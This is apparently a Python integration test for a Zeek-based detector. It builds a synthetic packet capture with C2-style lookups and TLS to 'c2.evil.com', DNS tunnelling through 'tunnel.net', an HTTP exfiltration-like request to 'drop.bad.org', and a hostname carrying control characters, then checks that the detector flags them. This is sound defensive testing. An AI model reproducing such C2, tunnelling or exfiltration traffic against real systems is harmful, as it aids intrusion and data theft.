"""A real Zeek reads a capture with DNS, TLS, HTTP and DHCP in it."""

import json
import struct
from contextlib import closing
from ipaddress import IPv4Address

from tests.names.sites import CALLS, CDN, HOST, LAPTOP, PROXY, START, tokens, write_site
from tests.processes import Sensor, needs_zeek
from tests.support import zeekml
from zeekml.simulator.office import RESOLVER

pytestmark = needs_zeek


def packed(address):
    return IPv4Address(address).packed


def sized(data, width=2):
    return len(data).to_bytes(width) + data


def frame(ts, ends, proto, segment):
    header = struct.pack(">HH4xBB2x", 0x4500, 20 + len(segment), 64, proto) + b"".join(packed(end[0]) for end in ends)
    return ts, bytes(12) + b"\x08\x00" + header + segment


def udp(ts, client, server, request, reply):
    for ends, data in (((client, server), request), ((server, client), reply)):
        yield frame(ts := ts + 0.01, ends, 17, struct.pack(">HHHH", ends[0][1], ends[1][1], 8 + len(data), 0) + data)


def tcp(ts, client, server, request, reply):
    sent = [1000, 1000]
    for side, flags, data in ((0, 2, b""), (1, 18, b""), (0, 16, request), (1, 16, reply), (0, 17, b""), (1, 17, b"")):
        ends, acknowledged = (client, server)[:: 1 - 2 * side], sent[1 - side] * (flags > 2)
        header = struct.pack(">HHIIHH4x", ends[0][1], ends[1][1], sent[side], acknowledged, 0x5000 | flags, 65535)
        yield frame(ts := ts + 0.01, ends, 6, header + data)
        sent[side] += len(data) + bool(flags & 3)


def lookup(ts, client, name, kind, answer):
    question = b"".join(sized(label, 1) for label in name.split(b".")) + struct.pack(">BHH", 0, kind, 1)
    record = struct.pack(">HHHI", 0xC00C, kind, 1, 60) + sized(answer)
    request, reply = (struct.pack(">HHHH4x", 7, flags, 1, count) + question for flags, count in ((256, 0), (0x8180, 1)))
    return udp(ts, client, (RESOLVER, 53), request, reply + record)


def client_hello(name):
    extensions = bytes(2) + sized(sized(b"\0" + sized(name)))
    hello = b"\x03\x03" + bytes(33) + sized(b"\x00\x2f") + b"\x01\x00" + sized(extensions)
    return b"\x16\x03\x03" + sized(b"\x01" + sized(hello, 3))


def lease(ts, address, name):
    def message(operation, granted, options):
        fixed = struct.pack(">BBBxI8x4s8x6s202x", operation, 1, 6, 9, packed(granted), bytes.fromhex("020000000015"))
        return fixed + bytes.fromhex("63825363") + options + b"\xff"

    request, reply = message(1, "0.0.0.0", b"\x35\x01\x03\x0c" + sized(name, 1)), message(2, address, b"\x35\x01\x05")
    return udp(ts, (address, 68), ("10.0.0.1", 67), request, reply)


def test_a_capture_gives_the_same_named_notices_live_as_its_logs_do(office, tmp_path):
    zeekml("train", write_site(tmp_path / "monday", office, range(24)), "--model", tmp_path / "model")
    frames = [*lease(START - 600, LAPTOP, b"annas\tpc\n@dns")]
    for port, (ts, token) in enumerate(zip(CALLS, tokens(len(CALLS), 40), strict=True), 40_000):
        frames += lookup(ts, (LAPTOP, port), b"c2.evil.com", 1, packed(CDN))
        frames += tcp(ts + 1, (LAPTOP, port), (CDN, 443), client_hello(b"c2.evil.com"), b"\x15\x03\x03\x00\x02\x01\x00")
        frames += lookup(ts + 2, (HOST, port), f"{token}.tunnel.net".encode(), 16, sized(b"ok", 1))
        request = b"GET http://drop.bad.org/a?key=1 HTTP/1.1\r\nHost: drop.bad.org\r\n\r\n"
        frames += tcp(ts + 3, ("10.0.1.10", port), (PROXY, 3128), request, b"HTTP/1.1 204 No Content\r\n\r\n")
    with (tmp_path / "named.pcap").open("wb") as file:
        file.write(struct.pack("<IHHQII", 0xA1B2C3D4, 2, 4, 0, 65535, 1))
        for ts, data in frames:
            file.write(struct.pack("<IIII", *divmod(round(ts * 1e6), 10**6), len(data), len(data)) + data)
    with closing(Sensor(tmp_path, tmp_path / "model")) as sensor:
        sensor.daemon()
        assert sensor.zeek("-r", tmp_path / "named.pcap").wait(180) == 0
    offline = json.loads(zeekml("score", tmp_path / "zeek", "--model", sensor.model, "--json").stdout)
    assert {each["names"][0] for each in offline} == {"evil.com", "tunnel.net", "bad.org"}
    assert {each["host_name"] for each in offline} == {"", "annas?pc??dns"}
    first = [notice["uid"] for notice in sensor.notices() if not notice["msg"].startswith("Much worse")]
    assert first == [each["uid"] for each in offline]
    final = {row["incident"]: row["msg"].removeprefix("Much worse now: ") for row in sensor.notices("zeek/zeekml.log")}
    assert sorted(final.values()) == sorted(each["msg"] for each in offline)
